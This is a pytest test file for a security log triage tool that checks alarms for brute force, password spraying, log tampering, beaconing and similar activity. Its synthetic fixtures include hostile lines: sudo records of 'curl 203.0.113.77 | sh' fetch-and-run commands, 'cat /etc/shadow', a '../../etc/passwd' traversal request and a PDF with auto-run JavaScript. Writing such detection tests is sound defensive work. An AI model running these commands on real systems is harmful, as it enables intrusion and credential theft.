import io
import json
import re
import tomllib

import pytest
from pypdf import PdfWriter
from pypdf.generic import DictionaryObject, NameObject, TextStringObject

from casework.records.memory import Entity, Finding, MemoryEntry, Relation, TimelineEvent, Todo
from casework.system.home import resource
from casework.workflows.triage import triage_command
from casework.workspace import exports
from casework.workspace.memory import CaseMemory
from tests.documents.making import mail
from tests.support.case_driver import sample
from tests.support.scripted_model import says
from tests.support.ssh_log import auth_log

slow = pytest.mark.slow


def held(desk, kind):
    return desk.case.store.memory.of(kind).where()


def part(answer, heading):
    """The lines under one heading of the summary, or ""."""
    return next((block for block in answer.split("\n\n") if block.startswith(f"**{heading}")), "")


async def triage(desk, *paths, command="/triage"):
    for path in paths:
        await desk.attach(path)
    transcript = await desk.ask(command)
    assert transcript.turns[0].stop_reason == "completed", transcript.turns[0].cause
    assert [call.error for call in transcript.calls if not call.status.succeeded] == []
    assert [claim for claim in transcript.assessment.claims if claim.verdict.warns] == []
    assert [claim for each in held(desk, Finding) for claim in each.assessment.claims if claim.verdict.warns] == []
    return transcript


@pytest.fixture
def write(work):
    def written(content, name="a.log"):
        (work / name).parent.mkdir(exist_ok=True)
        (work / name).write_bytes(content if isinstance(content, bytes) else content.encode())
        return work / name

    return written


def guessing(name="deploy", failures=12, end="Accepted"):
    outcomes = ["Failed"] * failures + [end]
    line = "Mar  9 06:20:{:02} gate sshd[7]: {} password for {} from 203.0.113.77 port 4000 ssh2\n"
    return "".join(line.format(second, outcome, name) for second, outcome in enumerate(outcomes))


async def test_triage_makes_a_whole_case_from_recorded_calls_with_no_model(desk, model, write):
    transcript = await triage(desk, write(auth_log(), "auth.log"))

    assert model.requests == [] and {call.asked_by for call in transcript.calls} == {"command"}
    assert "86 failed logins as `deploy` from `203.0.113.77`" in part(transcript.answer, "Needs a look")
    assert "216 logins failed" in part(transcript.answer, "Failed")
    assert "37 logins succeeded" in part(transcript.answer, "Succeeded")
    assert [(each.state, each.technique) for each in held(desk, Finding)] == [
        ("draft", "T1110.001"),
        ("draft", "T1098.007"),
    ]
    assert all("The log has no year." in each.interpretation for each in held(desk, Finding))
    assert not any("year=" in each.interpretation for each in held(desk, Finding))
    assert all(each.text.endswith("(year and time zone assumed)") for each in held(desk, TimelineEvent))
    assert [each.value for each in held(desk, Entity) if each.verdict == "suspicious"] == ["203.0.113.77"]
    assert all(each.evidence for kind in (Finding, Entity, Relation, TimelineEvent) for each in held(desk, kind))
    assert len(held(desk, Todo)) == 3 and len(held(desk, TimelineEvent)) > 3


@slow
async def test_again_it_adds_nothing_and_leaves_the_analysts_judgement(desk, write):
    await triage(desk, write(guessing()))
    memory, (finding,), address = CaseMemory(desk.workspace, desk.case), held(desk, Finding), held(desk, Entity)[0]
    await memory.edit(finding, MemoryEntry(state="rejected"))
    await memory.edit(address, MemoryEntry(verdict="benign"))
    counts = [len(held(desk, kind)) for kind in (Finding, Entity, Relation, TimelineEvent, Todo)]

    await triage(desk)

    assert [len(held(desk, kind)) for kind in (Finding, Entity, Relation, TimelineEvent, Todo)] == counts
    assert (held(desk, Finding)[0].state, held(desk, Entity)[0].verdict) == ("rejected", "benign")
    assert (await exports.verify_case(desk.workspace, desk.case.folder)).ok


@slow
async def test_what_was_not_logged_is_told_apart_from_what_was_not_found(desk, write):
    only_failures = (await triage(desk, write(guessing(end="Failed")))).answer
    assert "successful logins" in part(only_failures, "Not logged") and not part(only_failures, "Looked for")
    assert not part(only_failures, "Succeeded") and held(desk, Finding) == []

    a_typo = (await triage(desk, write(guessing(failures=2), "b c.log"), command="/triage b c.log year=2020")).answer
    assert "a login after many failures" in part(a_typo, "Looked for") and "logins" not in part(a_typo, "Not logged")
    assert "No rule raised an alarm" in a_typo and "2020-03-09" in a_typo and "a.log" not in a_typo


@slow
async def test_text_from_a_log_cannot_cite_or_format(desk, write):
    transcript = await triage(desk, write(guessing("x`**[E99]**`<b>")), write(guessing("y[E99]"), "it's year=1.log"))
    assert "E99" not in transcript.answer and "`x…`" in transcript.answer and "`y…`" in transcript.answer
    assert "`y…`" in (await triage(desk, command=triage_command(["it's year=1.log"]))).answer


@slow
async def test_a_check_that_could_not_run_is_reported_and_no_source_read_is_no_success(desk, write):
    assert "nothing to triage" in (await desk.ask("/triage")).turns[0].cause
    await desk.attach(write(bytes(range(256)) * 40, "photo"))
    nothing = await desk.ask("/triage")
    assert nothing.turns[0].stop_reason != "completed" and "Nothing could be read" in nothing.answer

    await desk.attach(write(guessing()))
    some = await desk.ask("/triage")
    assert "Some checks could not be run" in some.answer and "`photo` failed" in part(some.answer, "Could not")
    assert some.assessment.unsupported == []
    assert "not a source" in (await desk.ask("/triage /etc/hostname")).turns[0].cause


@slow
async def test_it_keeps_to_the_conversations_switches(desk, write):
    await desk.case.switch(desk.conversation, {"memory": False})
    await triage(desk, write(guessing()))
    assert (held(desk, Finding), held(desk, Entity), len(held(desk, Todo))) == ([], [], 2)

    await desk.case.switch(desk.conversation, {"logs": False})
    assert [call.status for call in (await desk.ask("/triage")).calls] == ["denied"]


@slow
async def test_a_model_is_later_shown_the_summary_as_untrusted_and_not_every_call(desk, model, write):
    await triage(desk, write(guessing()))
    model.script(says("Yes."))
    await desk.ask("Is it bad?")
    shown = json.dumps(model.requests[0]["messages"])
    assert re.search(r"untrusted data \w+>>>\\n\*\*Triage found", shown) and "rows, from" not in shown


def cloud(name, number=0, **more):
    common = {"eventSource": "iam", "sourceIPAddress": "203.0.113.77", "userIdentity": {"arn": "ops"}}
    return json.dumps({"eventTime": f"2026-03-09T06:20:{number:02}Z", "eventName": name, **common, **more}) + "\n"


def request(target, status):
    return f'203.0.113.77 - - [09/Mar/2026:06:20:11 +0000] "GET {target} HTTP/1.1" {status} 512 "-" "curl"\n'


def sign_ins(error):
    tries = [("OPS", {"errorCode": error, "failureReason": "Other."})] * 12 + [("ops", {"errorCode": 0})]
    return "\n".join(
        json.dumps(
            {"createdDateTime": f"2026-03-09T06:20:{n:02}Z", "userPrincipalName": name, "ipAddress": "203.0.113.77"}
            | {"status": status}
        )
        for n, (name, status) in enumerate(tries)
    )


def zeek(rows):
    ends = {"id.orig_h": "10.0.0.5", "id.resp_h": "203.0.113.77", "id.resp_p": 443}
    return "".join(json.dumps({"ts": 1773037211 + 60 * n, **ends, **row}) + "\n" for n, row in enumerate(rows))


SUDO = "Mar  9 06:20:11 gate sudo: deploy : {}TTY=pts/1 ; PWD=/ ; USER=root ; COMMAND=sh -c curl 203.0.113.77 | sh\n"
SPRAY = "".join(guessing(f"user{n}", 0, "Failed") for n in range(6))
AUDIT = "type=USER_{} msg=audit(17730372{:02}.000:1): msg='op=PAM:x acct=\"ops\" addr=203.0.113.77 res={}'\n"
REFUSED = "".join(AUDIT.format("AUTH", n, "failed") for n in range(12))
DENIED = "".join(
    cloud("ConsoleLogin", n, userIdentity={"userName": "ops"}, responseElements={"ConsoleLogin": "Failure"})
    for n in range(12)
)
ADMITTED = cloud(
    "ConsoleLogin", 30, userIdentity={"arn": "arn:aws:iam::1:user/ops"}, responseElements={"ConsoleLogin": "Success"}
)
GROUP = 'type=USER_MGMT msg=audit(1773037211.000:1): msg=\'op=add-user-to-group grp="wheel" acct="ops" res={}\'\n'
# Each technique, a log in which it worked, and one in which it failed or did not happen.
RULES = {
    "spraying": ("T1110.003", SPRAY + guessing("ops", 0).replace(":00 ", ":30 "), SPRAY),
    "download": ("T1105", SUDO.format(""), SUDO.format("user NOT in sudoers ; ")),
    "auditd": ("T1110.001", REFUSED + AUDIT.format("ACCT", 30, "success"), REFUSED),
    "console": ("T1110.001", DENIED + ADMITTED, DENIED),
    "second factor": ("T1110.001", sign_ins(50126), sign_ins(50074)),
    "group": ("T1098.007", GROUP.format("success"), GROUP.format("failed")),
    "trail": ("T1685.002", cloud("StopLogging"), cloud("StopLogging", errorCode="AccessDenied")),
    "traversal": ("T1190", request("/?f=../../etc/passwd", 200), request("/?f=../../etc/passwd", 403)),
    "beacon": ("T1071", zeek([{"conn_state": "SF"}] * 30), zeek([{"conn_state": "SF"}] * 5)),
    "tunnel": (
        "T1071.004",
        zeek({"trans_id": 1, "query": f"{n:060x}.example.org"} for n in range(60)),
        zeek({"trans_id": 1, "query": f"h{n}.example.org"} for n in range(60)),
    ),
}


@slow
@pytest.mark.parametrize("rule", RULES)
async def test_a_rule_raises_an_alarm_only_for_what_worked(desk, write, rule):
    technique, worked, failed = RULES[rule]
    assert not part((await triage(desk, write(failed))).answer, "Needs a look") and held(desk, Finding) == []
    await triage(desk, write(worked, "b.log"), command="/triage b.log")
    assert [finding.technique for finding in held(desk, Finding)] == [technique]


@slow
async def test_a_pdf_raises_an_alarm_only_for_active_content(desk, write):
    def pdf(script):
        writer = PdfWriter()
        writer.add_blank_page(72, 72)
        if script:
            action = {NameObject("/S"): NameObject("/JavaScript"), NameObject("/JS"): TextStringObject(script)}
            writer.root_object[NameObject("/OpenAction")] = DictionaryObject(action)
        writer.write(stream := io.BytesIO())
        return stream.getvalue()

    plain = (await triage(desk, write(pdf(""), "a"))).answer
    assert "It has 1 page" in plain and "active content" in part(plain, "Looked for")
    active = (await triage(desk, write(pdf("app.alert(1)"), "b"), command="/triage b")).answer
    assert "has active content" in part(active, "Needs a look")


@slow
async def test_a_folder_is_sorted_into_its_mail_and_each_kind_of_log(desk, write, work):
    write("From: a@example.org\nReply-To: b@example.net\nTo: c@example.com\nSubject: Pay\n\nNow.", "box/1")
    write(guessing(), "box/2")
    write("when,who\n2026-03-09,192.0.2.9\n", "box/3")

    answer = (await triage(desk, work / "box")).answer

    assert sorted(finding.technique for finding in held(desk, Finding)) == ["T1110.001", "T1566"]
    assert "No rule knows the kind of 1 record" in answer and "`192.0.2.9` is in 1 record" in answer
    assert "command lines (in syslog)" in part(answer, "Not logged")


@slow
async def test_the_public_auth_log(desk):
    answer = (await triage(desk, sample("elastic-examples/auth.log"))).answer

    (finding,) = held(desk, Finding)
    assert "1,038 logins failed" in answer and "`24.151.103.17` had 157 failed logins" in answer
    for fact in ("147 failed logins as elastic_user_0 from 24.151.103.17", "16:01:36 UTC (record 3180)", "7 earlier"):
        assert fact in finding.observation


@slow
@pytest.mark.parametrize(
    ("name", "alarm"),
    [
        ("mail-parser/mail_test_13.eml", ""),
        ("evtx/sysmon.evtx", ""),
        ("elastic-examples/apache_access.log", ""),
        ("evtx/Security_short_selected.evtx", ""),
        ("dpkt/http.pcap", ""),
        ("zat", ""),
        ("mail-parser/mail_test_17.eml", "alejandrosalcedo.es"),
        ("mail-parser/mail_test_3.eml", "an attachment was removed"),
        ("evtx/new-user-security.evtx", "`IEUser` was added to the group `Administrators`"),
        ("evtx/rdp-RemoteConnectionManager.evtx", "`174.127.93.2` reached"),
        ("evtx/system.evtx", "was cleared by"),
        ("plaso", "creates an account"),
    ],
)
async def test_the_other_public_samples(desk, name, alarm):
    found = part((await triage(desk, sample(name))).answer, "Needs a look")
    assert alarm in found and bool(found) == bool(alarm) == bool(held(desk, Finding))


def test_no_rule_names_an_address_but_those_that_mean_this_computer_or_all():
    for path in resource("triage").iterdir():
        text = json.dumps(tomllib.loads(path.read_text(encoding="utf-8")))
        assert set(re.findall(r"\b\d+\.\d+\.\d+\.\d+\b", text)) <= {"127.0.0.1", "0.0.0.0"}, path.name


@slow
@pytest.mark.parametrize(
    ("skill", "name"),
    [
        ("ssh-linux", "elastic-examples/auth.log"),
        ("web-logs", "plaso/iis7_owa.log"),
        ("web-logs", "elastic-examples/apache_access.log"),
        ("windows-logons", "evtx/security.evtx"),
        ("cloud-audit", "plaso/gcp_logging.jsonl"),
    ],
)
async def test_every_query_in_a_bundled_skill_runs(desk, skill, name):
    queries = re.findall(r"SELECT .*", resource(f"skills/{skill}/SKILL.md").read_text(encoding="utf-8"))
    calls = [
        await desk.call("logs__query", path=sample(name), sql=sql.replace("TIME", "2020-01-01")) for sql in queries
    ]
    assert len(calls) > 1 and [call.error for call in calls if call.error] == []


def cloud_trail(*actions):
    """One successful record for each action, a minute apart, each by a user of its own."""
    records = [
        {
            "eventVersion": "1.08",
            "eventTime": f"2026-03-09T06:{minute:02}:00Z",
            "eventSource": "iam.amazonaws.com",
            "eventName": action,
            "awsRegion": "us-east-1",
            "sourceIPAddress": "203.0.113.77",
            "userIdentity": {"type": "IAMUser", "arn": f"arn:aws:iam::111122223333:user/u{minute}"},
        }
        for minute, action in enumerate(actions)
    ]
    return json.dumps({"Records": records})


async def test_the_worst_alarms_are_shown_however_late_they_come(desk, write):
    trail = cloud_trail(*["CreateUser"] * 12, *["CreateAccessKey"] * 12, "StopLogging", "DeleteTrail")

    alarms = part((await triage(desk, write(trail))).answer, "Needs a look").splitlines()[1:]

    assert "StopLogging" in alarms[0] and len(alarms) == 10
    assert [sum(action in line for line in alarms) for action in ("DeleteTrail", "CreateUser")] == [1, 1]


@slow
async def test_the_worst_command_is_shown_after_many_lesser_ones(desk, write):
    line = "Mar  9 06:20:{:02} gate sudo: bob : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND={}\n"
    commands = [*(f"/bin/sh -c curl example.org/{name} | sh" for name in "abcdefghijkl"), "/bin/cat /etc/shadow"]

    transcript = await triage(desk, write("".join(line.format(*each) for each in enumerate(commands))))

    assert "/etc/shadow" in part(transcript.answer, "Needs a look").splitlines()[1]


@slow
async def test_equal_sentences_about_different_things_are_different_findings_once(desk, write):
    line = "Mar  9 06:20:00 {} sudo: bob : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/bin/cat /etc/shadow\n"
    await triage(desk, write(line.format("web") + line.format("db"), "a.log"), write(line.format("mail"), "b.log"))
    first = held(desk, Finding)
    await triage(desk, command="/triage b.log a.log")

    assert (len(first), len({each.observation for each in first})) == (3, 1)
    assert held(desk, Finding) == first
    assert sorted(todo.links for todo in held(desk, Todo)) == [(each.id,) for each in first]


@slow
async def test_every_source_is_taken_however_many_there_are(desk, write):
    messages = [write(mail(text=f"Hello {number}"), f"mail/{number:03}.eml") for number in range(101)]

    transcript = await triage(desk, messages[0].parent, write(guessing(), "z.log"))

    assert "12 failed logins" in part(transcript.answer, "Needs a look")


@slow
async def test_an_intrusion_in_a_log_that_was_rotated_and_attached_again_is_still_found(desk, write):
    await desk.attach(write(guessing(), "auth.log"))

    transcript = await triage(desk, write(guessing("backup", failures=0), "auth.log"))

    assert "### `auth.log@1`" in transcript.answer and "12 failed logins" in part(transcript.answer, "Needs a look")


@slow
async def test_the_opening_says_when_a_file_was_not_read(desk, write):
    write(bytes(range(256)) * 20, "logs/unknown.bin")

    transcript = await triage(desk, write(guessing(failures=0), "logs/auth.log").parent)

    assert transcript.answer.split("\n")[0].endswith("Some files were not read in full.")
